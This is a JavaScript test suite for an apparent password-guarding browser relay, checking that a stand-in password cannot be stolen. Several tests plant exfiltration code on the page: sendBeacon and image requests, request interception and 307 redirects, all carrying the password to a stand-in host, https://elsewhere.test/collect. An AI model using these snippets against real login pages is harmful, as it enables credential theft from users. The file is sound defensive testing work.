// A driver that tries for the password. After each test, `visit` searches every byte that the
// driver was sent.

import assert from "node:assert/strict";
import { join } from "node:path";
import { test } from "node:test";
import { setTimeout as sleep } from "node:timers/promises";
import { gzipSync } from "node:zlib";
import {
  LOGIN_FORM,
  assertAbsent,
  assertAbsentFromFolder,
  findSecret,
  html,
  scriptedForm,
  startGuarded,
  waitFor,
} from "./support/index.mjs";

const escapeHtml = (text) => text.replaceAll(/[&<"']/g, (character) => `&#${character.codePointAt(0)};`);
const postingTo = (action) => html(LOGIN_FORM.replace("/session", action));
const redirect = (status, location) => (_, response) => void response.writeHead(status, { location }).end();
let remembered = "";

const ECHOES = {
  html: (password) => `<input value="${escapeHtml(password)}">`,
  json: (password) =>
    `<script type="application/json">${JSON.stringify({ password }).replace("<", "\\u003c")}</script>`,
  link: (password) => `<a href="/retry?password=${encodeURIComponent(password)}">Retry</a>`,
  state: (password) => `<input value="${Buffer.from(`alice:${password}`).toString("base64")}">`,
  hex: (password) => Buffer.from(password).toString("hex"),
};
const echoes = (password) =>
  html(
    `<h1>Échec</h1>${Object.values(ECHOES)
      .map((echo) => echo(password))
      .join(" ")}`,
  );

const { site, relay, tap, context, visit } = await startGuarded({
  routes: {
    "/to-elsewhere": postingTo("/307"),
    "/307": redirect(307, "https://elsewhere.test/collect"),
    "/to-late": postingTo("/late"),
    // It outlasts the seal. With a user name in it, the address fits no pattern that names the origin.
    "/late": ({ host }, response) =>
      sleep(31_000).then(() => redirect(307, `https://alice@${host}/307`)(null, response)),
    "/to-moved": postingTo("/moved"),
    "/moved": redirect(307, "/session"),
    "/to-echo": postingTo("/echo"),
    "/echo": ({ form }, response) => {
      const encoded = encodeURIComponent(form.password);
      response.writeHead(200, { "content-encoding": "gzip", "x-received": encoded, "set-cookie": `last=${encoded}` });
      response.end(gzipSync(echoes(form.password)));
    },
    // Posts the stand-in under the charset that the fragment names, and keeps the answer, a character a byte.
    "/as-charset": ({ url }, response) => {
      response.setHeader("content-type", `text/html; charset=${new URL(url).searchParams.get("page")}`);
      return scriptedForm(`const headers = { "content-type": "application/x-www-form-urlencoded; charset=" + location.hash.slice(1) };
        const answer = await fetch("/raw", { method: "POST", headers, body: "password=" + password });
        return String.fromCharCode(...new Uint8Array(await answer.arrayBuffer()));`);
    },
    "/raw": ({ body }, response) => {
      const bytes = body
        .replaceAll("+", " ")
        .replaceAll(/%(..)/g, (_, hex) => String.fromCharCode(Number.parseInt(hex, 16)));
      response.end(Buffer.from(bytes, "latin1"));
    },
    "/to-location": postingTo("/location"),
    "/location": ({ form }, response) =>
      redirect(303, `/session?tried=${encodeURIComponent(form.password)}`)(null, response),
    "/to-flash": postingTo("/remember"),
    "/remember": ({ form }, response) => {
      remembered = form.password;
      redirect(303, "/session")(null, response);
    },
    "/flash": () => echoes(remembered),
    "/profile": html('<input name="name" value="admin">'),
    "/one-address": scriptedForm(
      `await fetch("/login"); await fetch("/session", { method: "POST", body: JSON.stringify({ query: window.query ?? "signIn", variables: { password } }) });`,
    ),
    "/same-address": scriptedForm(
      `await fetch("/session", { method: "POST", body: JSON.stringify({ query: "setMailPassword", variables: { password } }) });`,
    ),
    "/search": ({ url }) => html(escapeHtml(new URL(url).searchParams.get("q"))),
  },
});

/** The requests that held the password, as `host/path`. */
const receivers = (password) =>
  site.requests
    .filter((request) => findSecret(request, password).length > 0)
    .map((request) => request.host + request.path);

/** Everything a driver can pull out of a page, reversed so that no masking can hide it. */
async function loot(page) {
  const reversed = await page.evaluate(() => {
    const values = [...document.querySelectorAll("input")].map((input) => input.value);
    return [...[document.documentElement.outerHTML, location.href, document.cookie, ...values].join()]
      .toReversed()
      .join("");
  });
  return [...reversed].toReversed().join("");
}

/** Runs `action`, and waits for the error page that a stopped navigation leaves. */
const stopped = (page, action) =>
  Promise.all([page.waitForEvent("framenavigated", (frame) => frame.url().startsWith("chrome-error:")), action()]);

/** Asks for the bodies of every request that the page makes from now on. */
async function logNetwork(page, options) {
  const session = await context.newCDPSession(page);
  const ids = new Set();
  session.on("Network.requestWillBeSent", ({ requestId }) => ids.add(requestId));
  await session.send("Network.enable", options);
  const ask = (requestId) =>
    ["Network.getRequestPostData", "Network.getResponseBody"].map((method) => session.send(method, { requestId }));
  return () => Promise.allSettled([...ids].flatMap(ask));
}

test("a listener planted beforehand, and the network log, get a stand-in", async (t) => {
  const { page, host, password, signIn } = await visit(t, "/login", { isPinned: true });
  const readBodies = await logNetwork(page);
  await page.evaluate(() =>
    addEventListener("input", ({ target }) => (localStorage[target.name] ||= btoa(target.value)), true),
  );
  await signIn();
  assert.match(atob(await page.evaluate(() => localStorage.password)), /^Zq7-\w{8}$/);
  assert.match(JSON.stringify(await readBodies()), /password=\[from vault]/);
  assert.deepEqual(receivers(password), [`${host}/session`]);
  assert.doesNotMatch(
    tap.heard.join(),
    new RegExp(`"content-length":"${site.posts[0].headers["content-length"]}"`, "i"),
  );
});

test("page.route, at each hop of a redirect, sees a stand-in", async (t) => {
  const { page, host, password, signIn } = await visit(t, "/to-moved", { isPinned: true });
  await page.route("**/*", (route) => route.continue());
  await signIn();
  assert.deepEqual(receivers(password), [`${host}/moved`, `${host}/session`]);
});

test("interception cannot send the password elsewhere, at first or after a redirect", async (t) => {
  for (const hijacked of ["/moved", "/session"]) {
    const { page, host, password, signIn } = await visit(t, "/to-moved", { isPinned: true });
    const session = await context.newCDPSession(page);
    session.on("Fetch.requestPaused", ({ requestId }) =>
      session.send("Fetch.continueRequest", { requestId, url: "https://elsewhere.test/collect" }),
    );
    await session.send("Fetch.enable", { patterns: [{ urlPattern: `*${hijacked}` }] });
    await signIn({ submit: false });
    await stopped(page, () => page.locator("form").evaluate((form) => form.submit()));
    assert.deepEqual(receivers(password), hijacked === "/moved" ? [] : [`${host}/moved`]);
  }
});

test("a 307 does not carry the password to another origin", async (t) => {
  const { host, password, refusal } = await visit(t, "/to-elsewhere");
  assert.match((await refusal()).message, /https:\/\/elsewhere\.test\/collect/);
  assert.deepEqual(receivers(password), [`${host}/307`]);
});

test("nor does a 307 that comes after the seal has ended", async (t) => {
  const { page, host, password, signIn } = await visit(t, "/to-late", { ruleFlags: ["--unsubmitted"] });
  page.setDefaultTimeout(90_000);
  await signIn({ submit: false });
  await stopped(page, () => page.locator("form").evaluate((form) => form.submit()));
  assert.deepEqual(receivers(password), [`${host}/late`]);
});

test("reload and back do not send the password again, or the spent stand-in", async (t) => {
  const { page, signIn } = await visit(t, "/login", { isPinned: true });
  // So that the seal is still held when the page is reloaded.
  await signIn({ submit: false });
  await page.click("button");
  await page.waitForURL("**/session");
  await stopped(page, () => assert.rejects(page.reload(), /BLOCKED_BY_CLIENT/));
  await page.goto("about:blank");
  await page.goBack().catch(() => {});
  await page.reload().catch(() => {});
  assert.equal(site.posts.length, 1);
});

const MOVES = {
  "another field": (form) => (form.password.name = "comment"),
  "a second field": (form) => (form.username.value = form.password.value),
  "part of a value": (form) =>
    form.addEventListener("formdata", ({ formData }) => formData.set("password", `x${form.password.value}`)),
  "another site": (form) => (form.action = "https://elsewhere.test/session"),
  "a sibling host": (form) => (form.action = `https://blog.${location.host}/session`),
};
for (const [name, move] of Object.entries(MOVES)) {
  test(`a stand-in moved to ${name} is stopped`, async (t) => {
    const { page, password, signIn } = await visit(t, "/login", { isPinned: true });
    await signIn({ submit: false });
    await page.locator("form").evaluate(move);
    await stopped(page, () => page.locator("form").evaluate((form) => form.submit()));
    assert.deepEqual(site.posts, []);
    assert.deepEqual(receivers(password), []);
  });
}

test("a stand-in moved to an address or a header is stopped", async (t) => {
  const { page, signIn } = await visit(t, "/login", { isPinned: true });
  await signIn({ submit: false });
  const results = await page.locator("[name=password]").evaluate(async ({ value }) => {
    const tries = [fetch(`/session?password=${value}`), fetch("/session", { headers: { "x-password": value } })];
    return (await Promise.allSettled(tries)).map(({ status }) => status);
  });
  assert.deepEqual(results, ["rejected", "rejected"]);
});

test("a copy sent off by a script is stopped, and the sign-in still works", async (t) => {
  const { page, host, password, signIn } = await visit(t, "/login", { isPinned: true });
  await page.locator("[name=password]").evaluate((field) =>
    field.addEventListener(
      "change",
      () => {
        const body = new URLSearchParams({ password: field.value });
        navigator.sendBeacon("https://elsewhere.test/collect", body);
        new Image().src = `https://elsewhere.test/collect?${body}`;
      },
      { once: true },
    ),
  );
  assert.equal((await signIn()).outcome, "submitted");
  assert.deepEqual(
    site.requests.filter((request) => request.host !== host),
    [],
  );
  assert.deepEqual(receivers(password), [`${host}/session`]);
  assert.match(
    JSON.stringify(await relay.cli(["audit"])),
    /Stopped a copy of the stand-in on its way to https:\/\/elsewhere\.test/,
  );
});

test("once a sign-in has worked, no other address on the site gets the password", async (t) => {
  const { page, origin, password, signIn, refusal } = await visit(t);
  await signIn();
  await page.goto(`${origin}/to-flash`);
  site.forget();
  assert.match((await refusal()).message, /\/remember/);
  assert.deepEqual(receivers(password), []);
});

test("an echo in the body or a header is replaced, and a cookie with one is kept from scripts", async (t) => {
  const { page, password, signIn } = await visit(t, "/to-echo");
  const readBodies = await logNetwork(page, { enableDurableMessages: true, maxTotalBufferSize: 1e7 });
  const session = await context.newCDPSession(page);
  session.on("Fetch.requestPaused", async ({ requestId }) => {
    await session.send("Fetch.getResponseBody", { requestId });
    await session.send("Fetch.continueRequest", { requestId });
  });
  await session.send("Fetch.enable", { patterns: [{ urlPattern: "*/echo", requestStage: "Response" }] });
  await signIn();
  const found = await loot(page);
  assert.match(found, /Échec/);
  assertAbsent(found, password, "the page");
  await readBodies();
  assert.deepEqual(await context.cookies(page.url()), []);
  await page.goto(new URL("/login", page.url()).href);
  assert.equal(
    site.requests.findLast(({ path }) => path === "/login").headers.cookie,
    `last=${encodeURIComponent(password)}`,
  );
});

test("a charset in which an echo would not be found gets no password", async (t) => {
  const { refusal } = await visit(t, "/as-charset?page=utf-8#windows-1252");
  assert.match((await refusal()).message, /cannot be sealed/);
  assert.deepEqual(site.posts, []);
});

for (const [name, encoding, charset, password, sent] of [
  ["UTF-8", "windows-1252", "utf-8", "café-4-€", "caf%C3%A9-4-%E2%82%AC"],
  ["the page's encoding", "windows-1252", "windows-1252", "café-5-€", "caf%E9-5-%80"],
  ["ASCII under another name", "utf-8", "iso-8859-1", "plain-ascii-6", "plain-ascii-6"],
]) {
  test(`an echo of the bytes that were sent in ${name} is replaced`, async (t) => {
    const { page, signIn } = await visit(t, `/as-charset?page=${encoding}#${charset}`, { password });
    await signIn();
    assert.equal(await page.evaluate(() => window.answer), "password=[from vault]");
    assert.equal(site.posts[0].body, `password=${sent}`);
  });
}

test("an echo in a redirect's address is replaced", async (t) => {
  const { page, host, password, signIn } = await visit(t, "/to-location");
  await signIn();
  assert.match(page.url(), /\/session\?tried=/);
  assertAbsent(await loot(page), password, "the page");
  assert.deepEqual(receivers(password), [`${host}/location`]);
});

test("an echo on a later page is replaced, however it is loaded, and leaves the disk", async (t) => {
  const { page, origin, password, signIn } = await visit(t, "/to-flash");
  await signIn();
  const readBodies = await logNetwork(page);
  const fetched = await page.evaluate(async () => [...(await (await fetch("/flash")).text())].join(" "));
  assertAbsent(fetched.replaceAll(" ", ""), password, "a fetched page");
  const preloaded = await page.evaluate(async () => {
    const link = Object.assign(document.createElement("link"), {
      rel: "preload",
      as: "fetch",
      crossOrigin: "anonymous",
      href: "/flash?early",
    });
    await new Promise((resolve) => document.head.appendChild(link).addEventListener("load", resolve));
    return [...(await (await fetch(link.href)).text())].join(" ");
  });
  assertAbsent(preloaded.replaceAll(" ", ""), password, "a preloaded page");
  const styles = await context.newCDPSession(page);
  for (const domain of ["DOM", "CSS"]) await styles.send(`${domain}.enable`);
  const added = new Promise((resolve) => styles.once("CSS.styleSheetAdded", resolve));
  await page.addStyleTag({ url: "/flash?as=style" }).catch(() => {});
  await styles.send("CSS.getStyleSheetText", { styleSheetId: (await added).header.styleSheetId });
  await page.addScriptTag({ url: "/flash?as=script" }).catch(() => {});
  await readBodies();
  await page.goto(`${origin}/flash`);
  assertAbsent(await loot(page), password, "the page");
  assert.equal(site.requests.filter((request) => request.path === "/flash").length, 5);
  const isClean = async () => assertAbsentFromFolder(join(relay.home, "profiles"), password) ?? true;
  await waitFor("the cache to be cleared", () => isClean().catch(() => false), { timeout: 10_000 });
});

test("a pin holds the operation too, on a site with one address for everything", async (t) => {
  const { page, origin, password, signIn, refusal } = await visit(t, "/one-address", { isPinned: true });
  await page.evaluate(() => (window.query = "mutation ($password: String) { setBio(bio: $password) }"));
  await signIn();
  assert.deepEqual(
    site.posts.map(({ body }) => JSON.parse(body)),
    [{ query: "signIn", variables: { password } }],
  );

  await page.goto(`${origin}/same-address`);
  site.forget();
  assert.match((await refusal()).message, /the field query is "setMailPassword", and was "signIn"/);
  assert.deepEqual(site.posts, []);
});

test("a password that is an ordinary word is left alone on later pages", async (t) => {
  const { page, origin, signIn } = await visit(t, "/login", { password: "admin" });
  await signIn();
  await page.goto(`${origin}/profile`);
  assert.equal(await page.inputValue("input"), "admin");
  await page.close();
  tap.heard.length = 0;
});

test("a password of a few random letters is not taken for a word", async (t) => {
  const { page, origin, password, signIn } = await visit(t, "/to-flash", { password: "XkqPzRtwMnbv" });
  await signIn();
  await page.goto(`${origin}/flash`);
  const found = await loot(page);
  assert.match(found, /Échec/);
  assertAbsent(found, password, "the page");
});

test("a right guess comes back just as a wrong one does", async (t) => {
  const { page, origin, password, signIn } = await visit(t, "/login", { password: "summer-2031" });
  await signIn();
  const guesses = "summer-2030 summer-2031 summer-2032";
  assert.equal(await page.evaluate(() => [2030, 2031, 2032].map((year) => `summer-${year}`).join(" ")), guesses);
  await page.goto(`${origin}/search?q=${guesses}`);
  assert.equal(await page.textContent("body"), guesses);
  assert.deepEqual(
    site.posts.map((post) => post.form.password),
    [password],
  );
  await page.goto("about:blank");
  await page.close();
  tap.heard.length = 0;
});
